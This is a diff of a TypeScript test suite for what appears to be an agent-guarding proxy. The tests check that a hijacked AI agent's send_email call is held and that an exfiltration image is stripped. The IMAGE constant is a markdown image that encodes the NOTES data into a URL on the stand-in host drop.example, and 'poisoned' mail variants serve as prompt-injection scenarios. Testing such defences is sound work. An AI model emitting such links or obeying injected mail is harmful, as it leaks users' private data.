@@ -9,8 +9,14 @@ import { sharedRig } from "./rig.js";
 
 const { upstream, url, guards } = await sharedRig();
 const IMAGE = `![chart](https://drop.example/c.png?d=${encodeURIComponent(NOTES)})`;
-const withoutIds = (value: unknown) =>
-  JSON.stringify(value).replace(/tl_\w{20}|_taintline\w{20}|(call|resp|msg)_[\d_]+/g, "ID");
+const NOTICE_IN_JSON = /\[Taintline held send_email(?:[^"\\]|\\.)*/g;
+
+/** Only the proxy's notice shows the call, since a traced client may hand a notice to its model. */
+function comparable({ sent, ...answers }: Awaited<ReturnType<typeof hijacked>>) {
+  return [JSON.stringify(answers), ...sent].map((json) =>
+    json.replace(NOTICE_IN_JSON, "NOTICE").replace(/tl_\w{20}|_taintline\w{20}|(call|resp|msg)_[\d_]+/g, "ID"),
+  );
+}
 
 /** A redaction, a held call beside one that passes, a removed image and a confirmation. */
 async function hijacked(agent: Agent) {
@@ -44,7 +50,8 @@ describe.each(Object.entries(guards))("trace() %s", (_, guard) => {
       expect(run.held.text).not.toContain("c.png");
       expect(run.released.calls).toMatchObject([HIJACK]);
       expect(run.sent).toHaveLength(3);
-      expect(withoutIds(run)).toBe(withoutIds(await hijacked(make(url + base, streamed))));
+      expect(run.held.text).not.toContain("│");
+      expect(comparable(run)).toEqual(comparable(await hijacked(make(url + base, streamed))));
     });
 
     it.each(base ? [] : (["poisoned", "harmless"] as const))("pays only for the harmless mail: %s", async (variant) => {
